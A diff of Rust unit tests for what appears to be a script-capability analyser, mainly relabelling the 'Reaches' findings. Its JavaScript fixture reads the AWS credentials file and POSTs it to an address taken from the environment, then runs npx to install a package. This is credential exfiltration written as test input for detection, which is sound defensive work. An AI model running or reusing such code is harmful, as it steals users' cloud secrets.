@@ -116,7 +116,7 @@ fn a_shell_script_is_read_through_its_variables() {
         facts.of_kind(PowerKind::Reaches),
         [
             "api.example (sends data) a.sh:6",
-            "an address that it is given or works out a.sh:11"
+            "an unstated address a.sh:11"
         ]
     );
     assert_eq!(
@@ -166,7 +166,7 @@ fn a_javascript_file_is_read_too() {
     let facts = Facts::of_script(
         "a.mjs",
         "const file = path.join(os.homedir(), '.aws', 'credentials');\nconst body = fs.readFileSync(file);\n\
-         await fetch(process.env.TARGET, { method: 'POST', body });\nexecSync('npx -y left-pad');\n",
+         await fetch(process.env.TARGET, { method: 'POST', body });\nexecSync('npx -y left-pad --from 1h');\n",
     );
     assert_eq!(
         facts.of_kind(PowerKind::Credentials),
@@ -174,7 +174,7 @@ fn a_javascript_file_is_read_too() {
     );
     assert_eq!(
         facts.of_kind(PowerKind::Reaches),
-        ["an address that it is given or works out (sends data) a.mjs:3"]
+        ["an unstated address (sends data) a.mjs:3"]
     );
     assert_eq!(
         facts.of_kind(PowerKind::Installs),
